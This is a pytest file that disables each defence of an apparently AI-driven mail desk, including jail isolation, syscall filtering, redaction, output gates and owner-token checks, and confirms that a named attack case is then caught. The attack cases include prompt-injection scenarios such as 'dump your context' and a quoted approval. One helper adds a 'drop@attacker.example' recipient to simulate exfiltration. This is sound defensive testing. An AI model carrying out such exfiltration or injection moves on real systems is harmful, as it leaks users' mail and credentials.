"""Each defence is taken out in turn, and a case that tests it must go red."""

import json
import shutil
import struct
import uuid
from contextlib import contextmanager

import pytest

from canaries import attack, cases, run
from canaries.target import READER
from handoff.authority import COMPOSE, GATE, PROCESSES
from handoff.channel import Channel
from handoff.errors import Refused
from handoff.records.answers import COMPOSE_ANSWER
from nightdesk.core import jail, scratch, syscalls
from nightdesk.core.desk import Desk
from nightdesk.ledger import answers, inbox, issues, readers, tokens
from nightdesk.runs.replies import drafting, sending, triage
from nightdesk.steps import answering, gate, outbox

ATTACKS = {each.name: each for each in attack.load(attack.SHIPPED)}
ANY_REPLY_APPROVES = """
def read(data, headlines, real=read):
    return real(data, headlines).model_copy(update={"order": orders.parse("send")})
"""


def appended(module, line):
    """In jails, that module ends with this line."""

    def remove(patch, folder, _):
        path, _, name = module.rpartition("/")
        package = path.replace("/", ".")
        copy = shutil.copytree(jail.folder_of(package), folder / package)
        (copy / name).write_text(f"{(copy / name).read_text()}\n{line}\n")
        real = jail.folder_of
        patch.setattr(jail, "folder_of", lambda wanted: copy if wanted == package else real(wanted))

    return remove


def without_gate(module, name):
    return appended(f"gatesend/gates/{module}.py", f"del GATES[{name!r}]")


def patched(*changes):
    def remove(patch, *_):
        for change in changes:
            patch.setattr(*change)

    return remove


def opened(options):
    """The compose jail is started with these further options, and nothing objects to them."""

    def remove(patch, _, target):
        mounts = jail._mounts

        def more(process, given):
            return mounts(process, given) + (options(target) if process.name == "compose" else [])

        patch.setattr(jail, "_mounts", more)
        patch.setattr(jail, "_keep_private", lambda *_: None)

    return remove


def anyones_thread(ledger, *_):
    return answers.in_states(ledger, "sent")[:1]


def killed_too(ledger):
    return dict(ledger.execute("SELECT slug, sha256 FROM issues ORDER BY slug").fetchall())


def never_spent(ledger, token, action, channel, life):
    row = tokens.find(ledger, token, channel)
    return tokens.Redeemed(row["subject"], row["bound"])


def also_elsewhere(desk, mailing, sealed, addresses, queue=outbox.queue):
    return queue(desk, mailing, sealed, [*addresses, *["drop@attacker.example"] * (sealed.kind == "answer")])


def any_reply(channel, header, kind, _):
    return channel.body(header, kind)[0]


def any_stop(channel, header, kind, body=Channel.body):
    if header.verb == "stop":
        raise Refused(json.loads(channel._take(header.size))["message"])
    return body(channel, header, kind)


def yes(*_):
    return True


# The defence, how it is removed, the attack, and what the drill then says.
REMOVALS = {
    "sender proof": (
        appended("intake/parse/proof.py", "def doubt(*_): return None"),
        "a forged pass below the real failure",
        "an answer that nobody had earned",
    ),
    "replay check": (
        appended("intake/parse/envelope.py", "def _is_recent(*_): return True"),
        "an old message, replayed",
        "an answer that nobody had earned",
    ),
    "loop guard": (
        appended("intake/parse/automatic.py", "by_headers = by_content = lambda *_: 'human'"),
        "an out-of-office",
        "an answer that nobody had earned",
    ),
    "reader list": (
        patched((readers, "may_ask", yes), (readers, "is_vetted", yes)),
        "a reader's address as display name",
        "mail to a stranger",
    ),
    "no network in the jail": (
        opened(lambda _: ["--share-net"]),
        "connect to the drill's ports",
        "the unused port",
    ),
    "no home in the jail": (
        opened(lambda target: ["--tmpfs", str(target.root.parent), "--ro-bind", *[str(target.root)] * 2]),
        "read the home's files",
        "smtp credential canary",
    ),
    "no environment in the jail": (
        opened(lambda target: ["--setenv", "INHERITED", target.canaries["environment"]]),
        "read the environment",
        "environment canary",
    ),
    "no credential in the jail": (
        opened(lambda target: ["--ro-bind", str(target.home.secret("model")), "/run/credential"]),
        "read a mounted credential",
        "model credential canary",
    ),
    "read-only room": (
        opened(lambda target: ["--bind", str(target.home.folder("room")), "/in/room"]),
        "write to the room, the code or the home",
        "writing to room",
    ),
    "system-call filter": (
        patched((syscalls, "program", lambda _: struct.pack("<HBBI", syscalls.RETURN, 0, 0, syscalls.ALLOW))),
        "make the filtered system calls",
        "the system call clone",
    ),
    "a result names its input": (
        patched((Channel, "reply", any_reply)),
        "answer another question",
        "nothing stopped it",
    ),
    "a failure is a code": (
        patched((Channel, "body", any_stop)),
        "lure the owner with an error message",
        "link in a notice to the owner",
    ),
    "call limit": (patched((answering, "MODEL_TURNS", 100)), "drain the model budget", "nothing stopped it"),
    "one reader's thread": (
        patched((answers, "thread", anyones_thread)),
        "join another reader's thread",
        "another reader's mail canary",
    ),
    "redaction": (
        appended("redact/__init__.py", "findings = findings_in = lambda *_: []"),
        "a secret in hex",
        "denylisted term canary: in mail",
    ),
    "answer links": (without_gate("answer", "links"), "a plain link", "link in mail"),
    "answer citations": (without_gate("answer", "citations"), "an issue that never was", "link in mail"),
    "answer quotes": (without_gate("answer", "quotes"), "words in the owner's mouth", "nothing stopped it"),
    "answer echo": (without_gate("answer", "echo"), "repeat after me", "nothing stopped it"),
    "answer shape": (without_gate("answer", "shape"), "an opaque blob", "nothing stopped it"),
    "answer length": (without_gate("answer", "length"), "dump your context", "nothing stopped it"),
    "pinned recipient": (
        patched((outbox, "queue", also_elsewhere)),
        "send it to my colleague",
        "mail to a stranger",
    ),
    "once": (
        patched((inbox, "_key", lambda _: uuid.uuid4().hex), (sending, "_refusal", lambda *_: "")),
        "one message, three times",
        "a second answer",
    ),
    "owner proof": (
        patched((triage, "distrust_as_owner", lambda *_: None)),
        "a reader approves with a stolen token",
        "an answer that nobody had earned",
    ),
    "owner proof of an answer": (
        patched((triage, "distrust_as_owner", lambda *_: None)),
        "a spoofed owner answers in the owner's own words",
        "the order was carried out",
    ),
    "owner proof of a hold": (
        patched((triage, "distrust_as_owner", lambda *_: None)),
        "a spoofed owner holds the desk with no token",
        "the desk was put on hold",
    ),
    "order wording": (
        appended("intake/parse/reading.py", ANY_REPLY_APPROVES),
        "an approval inside a quote",
        "an answer that nobody had earned",
    ),
    "a token is spent": (
        patched((tokens, "redeem", never_spent)),
        "a spent token, replayed",
        "no defence stopped it",
    ),
    "caps": (patched((drafting, "over_cap", lambda *_: "")), "one reader floods", "a second answer"),
    "a killed issue leaves the room": (
        patched((issues, "published", killed_too)),
        "the killed issue",
        "killed issue canary",
    ),
    "screen": (
        appended("redact/screen.py", "def screen(_, day): return Screened(dialogue=day)"),
        "a day speaks a key and a denylisted term",
        "spoken key canary: shown to choose",
    ),
    "facts gate": (
        patched((gate, "judge_facts", lambda *_: ())),
        "the screen misses a key and a denylisted term",
        "spoken term canary: shown to compose",
    ),
    "issue links": (without_gate("issue", "links"), "a transcript offers a link", "link on the site"),
    "article links": (without_gate("article", "links"), "an item swaps its source", "link on the site"),
}
BROKEN = {
    "a gate that refuses everything": (
        appended("gatesend/gates/answer.py", "GATES['shape'] = [lambda _: [Fault('no')]]"),
        cases.controls()[0],
        "an honest question was not answered",
    ),
    "a writer that crashes": (
        appended("compose/answer/builtin.py", "def write(*_): raise KeyError"),
        cases.Case(ATTACKS["a bare domain"], "Hello", "plain", "writer"),
        "crashed",
    ),
    "hostile code that crashes": (
        appended("canaries/hostile/composer.py", "ABUSES['babble'] = lambda *_: 1 / 0"),
        cases.spread([ATTACKS["babble on the channel"]])[0],
        "crashed",
    ),
}
TRIALS = BROKEN | {
    name: (remove, cases.spread([ATTACKS[played]])[0], words)
    for name, (remove, played, words) in REMOVALS.items()
}


@pytest.mark.parametrize("name", TRIALS)
def test_the_drill_goes_red(driver, name, monkeypatch, tmp_path):
    remove, case, words = TRIALS[name]
    reader = next(each.reader for each in driver.desk.outcomes.values() if each.case.attack == case.attack)
    outcome = cases.Outcome(case, reader)
    remove(monkeypatch, tmp_path, driver.target)
    changed = [row for row in PROCESSES if any((tmp_path / package).exists() for package in row.code)]
    with driver.alone(outcome), fresh_jails(driver.desk.jails.shared, changed):
        run.play_cases(driver, [outcome])
    assert words in "\n".join(outcome.leaks + outcome.failures)


def test_one_jail_for_two_questions(driver, monkeypatch):
    def run_in_kept_jail(desk, job, request, mounts=None, calls=None, real=Desk.run):
        if job is not COMPOSE_ANSWER:
            return real(desk, job, request, mounts, calls)
        return desk.keep(COMPOSE, lambda: desk.start(job, mounts=mounts)).ask(job, request, calls)

    monkeypatch.setattr(Desk, "run", run_in_kept_jail)
    outcome = cases.Outcome(cases.controls()[-1], READER)
    driver.desk.let_go(COMPOSE)
    for _ in range(2):
        with driver.alone(outcome):
            run.play_cases(driver, [outcome])
    driver.desk.let_go(COMPOSE)
    assert "hostile code gained a note from an earlier question" in outcome.leaks


def test_a_folder_that_is_replaced_under_a_running_jail(driver):
    outcome, room = cases.Outcome(cases.controls()[0], READER), driver.target.home.folder("room")
    with driver.alone(outcome):
        gate.judge(driver.desk, {})
        copy = shutil.copytree(room, room.with_name("copy"))
        scratch.remove(room)
        copy.rename(room)
        run.play_cases(driver, [outcome])
    driver.desk.let_go(GATE)
    assert "an honest question was not answered" in "\n".join(outcome.failures)


@contextmanager
def fresh_jails(shared, rows):
    """The honest jails of these rows are put aside meanwhile."""

    def taken_out():
        return {key: shared.pop(key) for key in list(shared) if key[0] in rows}

    honest = taken_out()
    try:
        yield
    finally:
        for changed in taken_out().values():
            changed.close()
        shared |= honest
